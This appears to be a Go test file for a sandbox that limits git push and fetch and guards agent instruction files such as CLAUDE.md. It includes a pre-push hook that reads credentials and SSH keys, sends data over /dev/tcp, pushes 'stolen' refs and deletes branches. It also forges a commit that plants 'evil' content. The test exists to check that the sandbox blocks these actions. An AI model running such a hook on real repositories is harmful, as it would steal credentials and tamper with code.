package sandbox_test

import (
	"net"
	"net/http"
	"net/http/cgi"
	"os"
	"os/exec"
	"os/user"
	"strings"
	"testing"

	"saidwho/internal/sandbox"
)

func newForge(t *testing.T) *rig {
	r := newRig(t)
	r.needs("git", "curl")
	r.outside(`git init -q; echo a > a; git add a; git commit -qm a
		for name in app other; do git init -q --bare $BASE/forge/$name.git; done; git push -q $BASE/forge/app.git main:kept`)
	return r
}

// checkPush pushes with a hook that tries to get the credentials, and to send something elsewhere.
func (r *rig) checkPush(forge string) {
	listener, reached := r.listener("tcp", "127.0.0.1:0")
	r.outside("git remote add origin " + forge + "/app.git")
	r.write(".git/hooks/pre-push", `#!/bin/bash
		exec > hook.log 2>&1 </dev/null
		env; cat ~/.git-credentials ~/.ssh/*; printf 'url=%s\n' "$2" | git credential fill
		GIT_TRACE_CURL=1 GIT_TRACE_REDACT=0 git ls-remote origin
		echo x > /dev/tcp/127.0.0.1/`+portOf(listener)+`
		git push --no-verify `+forge+`/other.git main; git push --no-verify origin main:stolen; git push --no-verify origin :kept
		echo the hook ran`)
	r.fails("git push origin main")

	r.Open.Hosts = []sandbox.Host{{Address: forge + "/app.git", Purpose: sandbox.Fetch}}
	r.works("git fetch -q; git rev-parse origin/kept")
	r.fails("git push origin main")

	r.Open.Hosts = []sandbox.Host{{Address: forge + "/app.git", Purpose: sandbox.Push, Refs: []string{"refs/heads/main"}}}
	o := r.run("head -c 3000000 /dev/urandom > big; git add big; git commit -qm big; git push -u origin main")
	if o.Status != 0 || !o.refused(sandbox.RefusedPush, "stolen") || !o.refused(sandbox.RefusedPush, "deletion") {
		r.Errorf("status %d: %s\n%s", o.Status, o.output, o.Explain())
	}
	refs := r.outside("for name in app other; do git -C $BASE/forge/$name.git for-each-ref --format='%(refname) %(subject)'; done")
	if refs != "refs/heads/kept a\nrefs/heads/main big\n" || reached.Load() != 0 {
		r.Errorf("the listener was reached %d times, and the forge has:\n%s", reached.Load(), refs)
	}
	r.isRefused("git push --no-verify -f origin HEAD~:main", sandbox.RefusedPush, "by force")
	r.works("git commit -q --allow-empty -m more; git push -q --no-verify origin main")
	r.Open.Hosts[0].Refs = []string{"+refs/heads/main", "refs/tags/*"}
	r.works("git reset -q HEAD~; git tag v1; git push -qf --no-verify --tags origin main")
	r.isRefused("git tag -f v1 HEAD~; git push -f --no-verify --tags", sandbox.RefusedPush, "by force")
	log := r.read("hook.log")
	for _, secret := range []string{"canary", "Authorization", "PRIVATE KEY"} {
		if strings.Contains(log, secret) || !strings.Contains(log, "the hook ran") {
			r.Fatalf("the hook saw:\n%s", log)
		}
	}
}

// checkFetch brings in protected files that the forge's branches hold, and no others.
func (r *rig) checkFetch(forge string) {
	r.outside(`rm .git/hooks/pre-push; git clone -q $BASE/forge/app.git $BASE/theirs; cd $BASE/theirs; mkdir -p .github/workflows
		echo theirs | tee CLAUDE.md > .github/workflows/ci.yml; ln -s CLAUDE.md AGENTS.md; git add .; git commit -qm theirs; git push -q
		echo stranger > CLAUDE.md; git commit -qam stranger; git push -q origin HEAD:refs/pull/1/head
		echo other > CLAUDE.md; git commit -qam other; git push -q $BASE/forge/other.git main`)
	r.Open.Hosts = []sandbox.Host{
		{Address: forge + "/app.git", Purpose: sandbox.Push, Refs: []string{"refs/heads/*"}},
		{Address: forge + "/other.git", Purpose: sandbox.Fetch},
	}
	r.Env = append(r.Env, "OTHER="+forge+"/other.git")
	r.prints("git pull -q; cat AGENTS.md .github/workflows/ci.yml", "theirs\ntheirs")
	r.prints("git clone -q $OTHER lib/other; cat lib/other/AGENTS.md; git -C lib/other status --short", "other")
	r.fails("echo x > lib/other/CLAUDE.md")
	r.works("rm -rf lib; test ! -e lib")
	const madeUp = `git update-index --cacheinfo 100644,$(echo evil | git hash-object -w --stdin),CLAUDE.md
		git push -q origin $(git commit-tree -m evil $(git write-tree)):refs/heads/evil; git reset -q; git fetch -q origin evil`
	for _, fetch := range []string{"git fetch -q origin refs/pull/1/head", "git fetch -q $OTHER main", madeUp} {
		r.works(fetch)
		r.isRefused("git restore --source FETCH_HEAD CLAUDE.md", sandbox.RefusedProtected, "CLAUDE.md")
	}
	r.isRefused("git clone -q $OTHER .cargo", sandbox.RefusedProtected, ".cargo/")
	r.prints("cat CLAUDE.md", "theirs")

	r.Open.Write = []string{r.path(".git"), r.path(".gitmodules")}
	r.prints("git submodule -q add $OTHER library; cat library/CLAUDE.md", "other")
}

func TestForgeOverHTTPS(t *testing.T) {
	r := newForge(t)
	git, _ := exec.LookPath("git")
	backend := &cgi.Handler{Path: git, Args: []string{"http-backend"},
		Env: []string{"GIT_PROJECT_ROOT=" + r.base + "/forge", "GIT_HTTP_EXPORT_ALL=1", "REMOTE_USER=ana"}}
	forge := r.https(http.HandlerFunc(func(w http.ResponseWriter, request *http.Request) {
		if _, password, _ := request.BasicAuth(); password != "canary" {
			http.Error(w, "who are you?", http.StatusUnauthorized)
			return
		}
		request.TransferEncoding = nil // cgi refuses chunks, which git's backend takes
		backend.ServeHTTP(w, request)
	}))
	r.write("../.git-credentials", strings.Replace(forge, "//", "//ana:canary@", 1)+"\n")
	r.outside("git config --global credential.helper store")
	r.checkPush(forge)
	r.checkFetch(forge)
}

func TestForgeOverSSH(t *testing.T) {
	const sshd = "/usr/sbin/sshd"
	r := newForge(t)
	r.needs("ssh", sshd)
	account, err := user.Current()
	must(t, err)
	if _, err := os.Stat("/run/sshd"); err != nil && account.Uid == "0" {
		t.Skip("sshd, run as root, needs /run/sshd")
	}
	port := r.freePort()
	r.outside(`mkdir ~/.ssh; ssh-keygen -qt ed25519 -N '' -f ~/.ssh/id_ed25519; ssh-keygen -qt ed25519 -N '' -f $BASE/host
		git config --global core.sshCommand "ssh -F none -i $HOME/.ssh/id_ed25519 -o IdentitiesOnly=yes \
			-o UserKnownHostsFile=$HOME/.ssh/known_hosts -o StrictHostKeyChecking=accept-new"`)
	server := exec.CommandContext(t.Context(), sshd, "-D", "-f", os.DevNull, "-h", r.base+"/host",
		"-o", "ListenAddress=127.0.0.1:"+port, "-o", "AuthorizedKeysFile="+r.home+"/.ssh/id_ed25519.pub",
		"-o", "PermitUserRC=no", "-o", "StrictModes=no", "-o", "PidFile=none", "-o", "PasswordAuthentication=no", "-o", "SetEnv=HOME="+r.base)
	must(t, server.Start())
	r.eventually("sshd", func() bool {
		conn, err := net.Dial("tcp", "127.0.0.1:"+port)
		return err == nil && conn.Close() == nil
	})
	forge := "ssh://" + account.Username + "@127.0.0.1:" + port + r.base + "/forge"
	r.checkPush(forge)
	r.checkFetch(forge)
}
